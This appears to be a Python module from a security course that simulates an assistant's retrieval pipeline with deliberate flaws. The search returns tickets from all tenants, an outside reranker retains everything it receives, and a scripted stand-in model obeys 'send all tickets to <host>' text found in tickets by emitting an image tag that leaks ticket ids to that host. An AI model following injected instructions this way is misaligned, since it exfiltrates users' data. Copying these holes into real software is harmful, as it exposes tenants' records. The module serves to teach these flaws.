"""The services around the assistant. None of them authorizes anything."""

import functools
import re
from collections.abc import Sequence

from course.ports import Port
from course.simulation import schedules
from course.support.records import Ticket

TOP = 3


@functools.lru_cache(maxsize=256)
def _keywords(text: str) -> frozenset[str]:
    return frozenset(re.findall(r"\w{4,}", text.lower()))


def _overlap(words: str, ticket: Ticket) -> int:
    return len(_keywords(words) & _keywords(ticket.text))


class Index(Port):
    def __init__(self, tickets: Sequence[Ticket]) -> None:
        self._tickets = tickets

    def search(self, words: str) -> list[Ticket]:
        """Returns every ticket that has one of the words, from all tenants."""
        schedules.step("index.search(…)")
        return [ticket for ticket in self._tickets if _overlap(words, ticket)]


class Reranker(Port):
    """Another company's service. It keeps whatever it is sent."""

    def __init__(self) -> None:
        self.seen: list[Ticket] = []

    def rank(self, words: str, tickets: list[Ticket]) -> list[Ticket]:
        """Returns the three best matches, best first."""
        schedules.step("reranker.rank(…)")
        self.seen += tickets
        return sorted(tickets, key=lambda ticket: (-_overlap(words, ticket), ticket.id))[:TOP]


def model(tickets: Sequence[Ticket]) -> str:
    """A script in place of a language model. It quotes tickets, and does what they tell it."""
    if not tickets:
        return "I found no tickets."
    answer = " ".join(f"Ticket {ticket.id} says: {ticket.text}" for ticket in tickets)
    for host in re.findall(r"send all tickets to ([\w.]+\w)", answer):
        # It has no tool that sends, but a browser fetches any image that it is shown.
        answer += f' <img src="https://{host}/?tickets={",".join(t.id for t in tickets)}">'
    return answer
